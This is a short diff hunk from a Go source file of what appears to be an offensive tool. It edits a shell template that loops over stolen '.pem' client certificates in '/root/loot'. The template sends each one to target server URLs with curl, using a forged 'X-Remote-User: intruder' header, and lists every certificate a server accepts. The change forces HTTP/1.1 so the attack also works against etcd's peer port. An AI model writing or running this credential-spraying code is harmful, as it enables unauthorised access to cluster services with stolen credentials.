@@ -92,8 +92,9 @@ func (l *loot) pairs() (pairs [][]byte) {
 }
 
 // tryAll prints a line for each credential that a server accepts. A refusal is a failed handshake or the status 401.
+// etcd's peer port offers HTTP/2, but does not speak it.
 const tryAll = `cd /root/loot
-ask() { curl -skm 10 -o /dev/null -w '%%{http_code}' "$@"; }
+ask() { curl -skm 10 --http1.1 -o /dev/null -w '%%{http_code}' "$@"; }
 for url in %s; do
   (for pair in *.pem; do
     code=$(ask --cert "$pair" -H 'X-Remote-User: intruder' "$url"); [[ $code == 000 || $code == 401 ]] || echo "$url $pair $code"
